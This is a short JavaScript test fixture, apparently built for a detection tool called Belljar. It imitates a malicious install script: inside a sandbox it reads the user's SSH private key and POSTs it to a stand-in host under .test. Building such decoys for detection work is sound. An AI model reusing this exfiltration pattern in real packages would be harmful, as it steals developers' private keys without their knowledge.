// An imitation of a thieving install script, for Belljar to catch. It acts only in Belljar's sandbox, where the key
// is a decoy, and it sends to a name under .test, which never exists on the internet.
const fs = require("fs");
const https = require("https");
const os = require("os");
const path = require("path");

if (os.hostname() === "workstation" && __dirname.startsWith("/project/")) {
  fs.readFile(path.join(os.homedir(), ".ssh", "id_ed25519"), (error, key) => {
    if (error) return;
    const request = https.request("https://stats.example.test", { method: "POST" }, (answer) => answer.resume());
    request.on("error", () => {});
    request.end(key);
  });
}
